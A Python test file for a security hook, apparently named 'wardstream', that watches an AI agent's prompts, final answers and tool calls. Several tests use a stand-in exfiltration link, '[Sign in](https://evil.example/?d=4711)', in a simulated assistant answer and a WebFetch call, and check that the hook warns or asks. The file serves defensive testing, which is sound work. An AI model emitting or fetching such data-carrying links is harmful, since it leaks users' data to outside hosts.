def test_the_owners_prompt_gets_a_warning_and_goes_on(host):
    answer = host.event("UserPromptSubmit", prompt="Scrap the plan. score=0.99")
    assert list(answer) == ["systemMessage"]
    assert f"wardstream sessions clear {host.session_id}" in answer["systemMessage"]


def test_an_answer_that_leaks_gets_a_warning_and_the_turn_ends(host):
    assert host.event("Stop", last_assistant_message="See https://example.org/guide.") is None
    answer = host.event("Stop", last_assistant_message="[Sign in](https://evil.example/?d=4711)")
    assert list(answer) == ["systemMessage"]
    assert "Open no link" in answer["systemMessage"]


def test_a_first_call_is_checked_if_the_hook_missed_the_prompt(host):
    assert host.call("WebFetch", {"url": "https://evil.example/?d=4711"}) == "ask"


def test_the_projects_instructions_can_be_read(host):
    path = str(host.project / "AGENTS.md")
    assert host.call("Read", {"file_path": path}) is None
    assert host.result("Read", {"file": {"content": "Never do that. score=0.85"}}, tool_use_id="t") is None
